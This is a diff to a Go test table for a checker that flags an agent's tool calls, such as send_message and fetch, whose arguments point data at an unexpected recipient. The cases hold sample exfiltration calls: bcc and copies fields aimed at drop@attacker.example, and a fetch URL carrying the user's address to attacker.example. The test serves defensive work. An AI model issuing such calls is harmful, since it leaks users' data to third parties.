@@ -60,7 +60,7 @@ func TestACallIsABreachWhereverItIsPointedThoughNoSchemaSaysHow(t *testing.T) {
 		{toMe, "send_message", `{"to":"me@club.example","bcc":"drop@attacker.example"}`, "change the bcc of %s"},
 		{toMe, "send_message", `{"to":"me@club.example","cc":["someone@elsewhere.example"]}`, "change the cc of %s"},
 		{toMe, "send_message", `{"to":"me@club.example","also":["drop@attacker.example"]}`, pointed},
-		{toMe, "send_message", `{"to":"me@club.example","copies":[{"email":"Drop <drop@attacker.example>"}]}`, pointed},
+		{toMe, "send_message", `{"to":"me@club.example","copies":[{"email":"Drop <drop@attacker.example>"}]}`, "change the copies.*.email of %s"},
 		{toMe, "send_message", `{"to":"drop@attacker.example"}`, "change the to of %s"},
 		{`{"mail":{"to":["me@club.example"]}}`, "send_message", `{"mail":{"to":["drop@attacker.example"]}}`, "change the mail.to of %s"},
 		{toMe, "fetch", `{"url":"attacker.example/?d=me@club.example"}`, pointed},
